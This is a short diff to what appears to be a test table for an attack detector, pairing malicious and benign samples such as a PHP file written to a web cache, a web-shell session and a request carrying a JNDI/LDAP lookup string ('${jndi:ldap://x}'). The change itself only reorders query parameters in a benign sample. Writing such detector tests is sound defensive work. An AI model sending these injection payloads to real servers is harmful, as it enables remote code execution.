@@ -169,7 +169,7 @@ CASES = {
         lambda m: m.create(m.nginx, "/var/www/cache/a.php"),
     ),
     "server-looked-up-code": (calls(typed("java -jar a.jar"), port=1389), calls(typed("java -jar a.jar"), port=389)),
-    "command-in-request": (asks(COMMANDS[0]), asks("/a/b.php?sort=id&page=2")),
+    "command-in-request": (asks(COMMANDS[0]), asks("/a/b.php?page=2&sort=id")),
     "web-shell-session": (asks(*COMMANDS), asks(*COMMANDS, status=404)),
     "exploit-request": (asks("/?q=${jndi:ldap://x}"), asks("/?q=jndi")),
     "download-from-address": (
